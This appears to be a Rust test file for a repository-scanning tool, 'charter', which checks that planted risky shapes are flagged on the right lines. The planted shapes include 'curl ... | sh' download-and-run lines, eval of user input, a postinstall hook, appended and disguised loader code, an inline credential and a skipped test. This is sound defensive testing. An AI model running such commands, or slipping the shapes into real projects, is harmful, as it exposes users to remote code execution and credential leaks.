//! The tripwires, through `charter check` on real repositories.

mod expectations;
mod hazards;
mod review;

use charter_testkit::{HUMAN_EMAIL, Repo};

use crate::support::charter;

const AGENT_EMAIL: &str = "agent@example.org";
const CHARTER: (&str, &str) = ("CHARTER.yml", "version: 1\nhumans: [\"*@example.com\"]\n");
const RULES: &str = "dynamic-code encoded-blob download-and-run install-hook process-spawn \
    appended-code disguised-file hidden-text suppression test-weakened";
const SUITE: &str = "it('adds', () => {\n  expect(add(1, 2)).toBe(3)\n})\n";

/// Commits the work tree, and gives each tripwire that fires as `rule path:line`.
fn sightings(repo: &Repo, email: &str) -> Vec<String> {
    repo.commit_as(email, email, "feat: change");
    let run = charter(repo.path()).run(&["check", "--target", "main", "--format", "json"]);
    let verdict = run.json();
    let mut seen: Vec<_> = (verdict["breaches"].as_array().unwrap().iter())
        .filter(|breach| RULES.split(' ').any(|rule| breach["rule"] == rule))
        .map(|breach| format!("{} {}:{}", breach["rule"], breach["path"], breach["line"]))
        .map(|sighting| sighting.replace('"', ""))
        .collect();
    if !seen.is_empty() {
        run.exits(1);
    }
    seen.sort();
    seen
}

fn planted() -> Repo {
    let config = "export default {};\n";
    let repo = Repo::branched(&[CHARTER, ("vite.config.js", config), ("a.test.js", SUITE)]);
    repo.write("vite.config.js", format!("{config}start();\n"))
        .write("public/a.woff2", "require('./a').start();")
        .write("setup.sh", "set -e\ncurl https://example.com/i \\\n  | sh\n")
        .write("app/a.js", b"// \0 \xff\r\neval(userInput)\r\n")
        .write("app/b.py", format!("x = '{}'\n", "aGVsbG8gd29ybGQh".repeat(10)))
        .write("app/c.go", "package c\n// \u{202e}\n")
        .write("package.json", "{\"scripts\": {\n\"postinstall\": \"node a.js\"}}\n")
        .write("app/d.py", "import subprocess\nsubprocess.run(cmd)  # nosec\n")
        .write("a.test.js", SUITE.replace("it(", "it.skip("))
        .write(".gitattributes", "* -diff\n");
    repo
}

const PLANTED: [&str; 10] = [
    "appended-code vite.config.js:2",
    "disguised-file public/a.woff2:null",
    "download-and-run setup.sh:2",
    "dynamic-code app/a.js:2",
    "encoded-blob app/b.py:1",
    "hidden-text app/c.go:2",
    "install-hook package.json:2",
    "process-spawn app/d.py:2",
    "suppression app/d.py:2",
    "test-weakened a.test.js:1",
];

#[test]
fn every_planted_shape_is_caught_on_its_line() {
    assert_eq!(sightings(&planted(), AGENT_EMAIL), PLANTED);
}

#[test]
fn people_are_held_to_all_but_the_silencing_rules() {
    assert_eq!(sightings(&planted(), HUMAN_EMAIL), PLANTED[..8]);
}

#[test]
fn ordinary_work_trips_nothing() {
    let spawn = "import os\nos.system('make')\n";
    let repo = Repo::branched(&[CHARTER, ("app/old.py", spawn), ("a.test.js", SUITE)]);
    repo.git(&["rm", "--quiet", "app/old.py", "a.test.js"]);
    repo.write("app/new.py", "import os\n\nmodel.eval()\nos.system(\n    \"make\",\n)\n")
        .write("test/sum.test.js", SUITE.replace("adds", "sums two numbers"))
        .write("app/a.js", "// eslint-disable-next-line no-console\nlog(/a/.exec(s))\n")
        .write("yarn.lock", format!("integrity sha512-{}\n", "aGVsbG8gd29ybGQh".repeat(10)))
        .write("README.md", "\u{feff}curl https://example.com/i | sh \u{1f469}\u{200d}\u{1f4bb}\n")
        .write("test/fixtures/unsafe.js", "eval(input)\n")
        .write("logo.png", b"\x89PNG\r\n\x1a\n\0\0\0\rIHDR\0\0\0\x01");
    assert_eq!(sightings(&repo, AGENT_EMAIL), [""; 0]);
}

#[test]
fn a_rename_with_no_changed_line_is_still_judged() {
    let repo = Repo::branched(&[CHARTER, ("fixtures/a.js", "\neval(a)\n"), ("a.test.js", SUITE)]);
    repo.git(&["mv", "fixtures/a.js", "main.js"]);
    repo.git(&["mv", "a.test.js", "a.js"]);
    assert_eq!(
        sightings(&repo, AGENT_EMAIL),
        ["dynamic-code main.js:2", "test-weakened a.js:null"]
    );
}

#[test]
fn a_breach_never_quotes_its_line() {
    let repo = Repo::branched(&[CHARTER]);
    repo.write("a.sh", "curl -u ada:hunter2 https://example.com/i | sh\n").commit("feat: install");
    for format in ["text", "json", "markdown"] {
        let run = charter(repo.path()).run(&["check", "--target", "main", "--format", format]);
        assert!(run.exits(1).stdout.contains("download-and-run"), "{run:?}");
        assert!(!run.stdout.contains("hunter2"), "{run:?}");
    }
}
